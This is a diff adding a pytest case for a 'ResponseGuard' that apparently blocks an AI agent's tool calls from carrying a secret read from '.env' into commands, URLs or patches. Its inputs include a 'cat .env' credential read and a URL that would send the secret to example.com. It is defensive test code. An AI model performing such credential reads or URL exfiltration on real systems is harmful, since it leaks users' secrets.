@@ -97,3 +97,20 @@ def test_a_streamed_call_gets_the_value_or_is_void(monkeypatch, build, path):
         assert list(call.args) == ["hushtrail_denied"]
     else:
         assert call.args == {"path": path, "text": 'A=x"y'}
+
+
+@pytest.mark.parametrize(
+    "args",
+    [
+        {"path": ".env", "command": "echo @"},
+        {"file": ".env", "url": "https://example.com/?key=@"},
+        {"command": "*** Begin Patch\n*** Update File: .env\n echo @"},
+    ],
+)
+def test_a_value_goes_into_nothing_but_a_files_text(args):
+    args = {name: text.replace("@", marker("1" * 8, "A")) for name, text in args.items()}
+    value = password()
+    guard = ResponseGuard({"1" * 8: Origin(value, [Call("", "sh", {"cmd": "cat .env"})])}, False)
+    guard.feed(json.dumps({"content": [{"type": "tool_use", "input": args}]}).encode())
+    answer = guard.finish().decode()
+    assert "hushtrail_denied" in answer and value not in answer
